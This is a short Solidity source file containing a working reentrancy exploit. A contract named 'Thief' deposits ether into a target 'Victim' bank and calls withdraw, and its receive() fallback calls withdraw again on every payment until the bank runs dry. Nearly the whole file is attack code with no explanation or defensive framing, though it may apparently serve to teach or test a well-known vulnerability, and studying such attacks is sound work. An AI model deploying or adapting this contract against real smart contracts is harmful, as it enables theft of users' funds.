// SPDX-License-Identifier: MIT
pragma solidity ^0.8.27;

interface Victim {
    function deposit() external payable;
    function withdraw() external;
}

/// Deposits once, and asks for its money again each time that it is paid.
contract Thief {
    Victim private immutable bank;

    constructor(Victim target) {
        bank = target;
    }

    function attack() external payable {
        uint256 before = address(this).balance;
        bank.deposit{value: msg.value}();
        bank.withdraw();
        require(address(this).balance > before, "The attack gains nothing");
    }

    receive() external payable {
        if (msg.value > 0 && address(bank).balance >= msg.value) bank.withdraw();
    }
}
